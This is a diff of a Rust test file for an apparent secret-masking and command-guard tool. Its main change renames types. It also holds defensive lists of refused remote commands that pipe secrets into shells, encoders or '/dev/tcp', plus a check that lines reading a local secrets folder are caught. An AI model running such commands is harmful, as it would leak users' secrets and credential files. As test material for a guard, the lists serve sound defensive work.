@@ -1,13 +1,14 @@
 use jiff::{SignedDuration, Timestamp};
+use judge::shell;
 use proptest::prelude::*;
 use serde_json::json;
 
-use super::{reach::Reach, *};
+use super::{reach::PrivateFolders, *};
 use crate::{
-    clients::setup::Sandbox,
+    clients::{Sandbox, SandboxSettings},
+    guard::Guard,
     sys::testing::{Home, seeded},
 };
-use judge::shell;
 
 fn placeholder(name: &str) -> Placeholder {
     name.parse().unwrap()
@@ -27,6 +28,8 @@ fn programs_that_treat_the_value_as_data_may_get_it() {
         "cat > copy",
         "tee -a list >/dev/null",
         "wc -c",
+        "grep --fixed-strings --file=- log | grep -E -e sent | head -20",
+        "cmp --silent - a",
     ] {
         let shape = shape::of(&piped(&format!("ssh -p 2222 aux01 '{remote}'")));
         assert_eq!(shape.map(|shape| shape.host.to_string()), Ok("aux01:2222".into()), "{remote}");
@@ -38,6 +41,8 @@ fn a_remote_side_that_could_run_cut_encode_or_pass_on_the_value_is_refused() {
     for remote in [
         "", "bash", "sh -s", "cat | sh", "python3 -", "psql", "mysql app", "xargs rm", "base64",
         "xxd", "cat | rev", "cut -c1-3", "head -c 3", "tr a-z b-za", "ssh db1 cat",
+        "grep --fixed -f - log", "grep --fil=- log", "grep -f - log | head --li 3",
+        "grep -f - log | head -3c", "tee --app list", "cmp --sil - a", "grep -f - log | sort -o a",
         "grep -o -f - log", "grep ^a", "cat | grep -c ^a", "grep -f - log | cut -c1",
         "grep -f - $FILE", "cat > /dev/tcp/a/80", "cat > >(sh)", "cat; cat", "true",
         "tee >(base64)", "sudo -u x cat", "./grep -f - log", "grep --color=always -f - log",
@@ -84,7 +89,7 @@ fn a_rewritten_line_stands_for_its_original_only_in_the_accepted_form() {
 #[test]
 fn only_the_users_and_the_managed_list_allow_a_host() {
     let list = |hosts: &[&str]| json!({"sandbox": {"network": {"allowedDomains": hosts}}});
-    let mut sandbox = Sandbox {
+    let mut sandbox = SandboxSettings {
         user: list(&["a.example.com", "*.lab.example.com", "127.0.0.1", "b.example.com:2222"]),
         project: vec![list(&["project.example.com"])],
         managed: list(&["127.0.0.1:2222"]),
@@ -98,7 +103,8 @@ fn only_the_users_and_the_managed_list_allow_a_host() {
         ("b.example.com", 22),
         ("project.example.com", 22),
     ];
-    let allowed = |sandbox: &Sandbox| hosts.map(|(name, port)| sandbox.allows(name, port).is_ok());
+    let allowed =
+        |sandbox: &SandboxSettings| hosts.map(|(name, port)| sandbox.allows(name, port).is_ok());
     assert_eq!(allowed(&sandbox), [true, true, true, false, false, false, false]);
     sandbox.managed["sandbox"]["network"]["allowManagedDomainsOnly"] = true.into();
     assert_eq!(allowed(&sandbox), [false, false, true, false, false, false, false]);
@@ -107,7 +113,7 @@ fn only_the_users_and_the_managed_list_allow_a_host() {
 #[test]
 fn a_value_is_masked_in_any_letter_case_in_json_and_in_a_url() {
     let (email, name) = (placeholder("EMAIL_c3"), placeholder("NAME_01"));
-    let masker = Masker::new([(&email, "a\"b@example.com"), (&name, "Straße")]);
+    let masker = ValueMasker::new([(&email, "a\"b@example.com"), (&name, "Straße")]);
     let mut output = json!({"stdout": ["A\"B@EXAMPLE.COM, STRASSE"], "stderr": r#"a\"b@example.com ?q=a%22b%40example.com"#});
     assert!(masker.json(&mut output));
     assert_eq!(
@@ -117,7 +123,7 @@ fn a_value_is_masked_in_any_letter_case_in_json_and_in_a_url() {
     assert!(!masker.json(&mut output));
     let (number, short) = (placeholder("ID_01"), placeholder("PART_01"));
     let mut output = json!({"48151623": 48151623, "stdout": 7, "type": "text"});
-    assert!(Masker::new([(&number, "48151623"), (&short, "t")]).json(&mut output));
+    assert!(ValueMasker::new([(&number, "48151623"), (&short, "t")]).json(&mut output));
     assert_eq!(output, json!({"⟦ID_01⟧": "⟦ID_01⟧", "stdout": 7, "type": "text"}));
 }
 
@@ -153,11 +159,8 @@ fn a_line_that_reaches_for_the_store_is_seen() {
     let home = Home::new();
     home.write(".config/maisecrets/values/EMAIL_c3.json", "");
     let reaches = |line| {
-        Reach::new(&home.dirs).line(
-            &crate::guard::Guard::new(&home.dirs, &home.project)
-                .line(line, shell::Dialect::Posix)
-                .reading,
-        )
+        PrivateFolders::new(&home.dirs)
+            .line(&Guard::new(&home.dirs, &home.project).line(line, shell::Dialect::Posix).reading)
     };
     for line in [
         "cat ~/.config/maisecrets/values/*",
@@ -189,7 +192,7 @@ proptest! {
     fn no_value_outlasts_masking(values in ["[abßİ\"@ ]{3,6}", "[abßİ\"@ ]{3,6}"], around in ["[abAS ]{0,4}", "[abAS ]{0,4}"]) {
         prop_assume!(values.iter().all(|value| !value.trim().is_empty()));
         let names = [placeholder("X_1"), placeholder("Y_2")];
-        let masker = Masker::new(names.iter().zip(values.iter().map(String::as_str)));
+        let masker = ValueMasker::new(names.iter().zip(values.iter().map(String::as_str)));
         let text = format!("{}{}{}{}", around[0], values[0].to_uppercase(), values[1], around[1]);
         let masked = masker.text(&text).unwrap();
         for value in &values {
